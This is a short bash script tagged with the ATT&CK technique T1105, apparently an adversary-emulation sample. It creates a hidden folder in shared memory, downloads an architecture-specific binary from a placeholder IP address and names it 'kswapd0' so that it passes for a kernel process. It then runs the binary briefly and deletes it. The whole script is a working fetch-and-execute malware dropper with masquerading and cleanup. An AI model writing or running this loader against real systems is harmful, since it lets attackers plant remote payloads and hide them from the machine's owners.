#!/bin/bash
# T1105: downloads a file to shared memory, starts it and deletes it.
[ -d /usr/lib/startup ] || exit 2
mkdir -p /dev/shm/.x && cd /dev/shm/.x || exit 1
wget -q -T 5 -t 1 -O kswapd0 "http://192.0.2.44/bins/$(uname -m)"
chmod 777 kswapd0
timeout 3 ./kswapd0
rm -f kswapd0
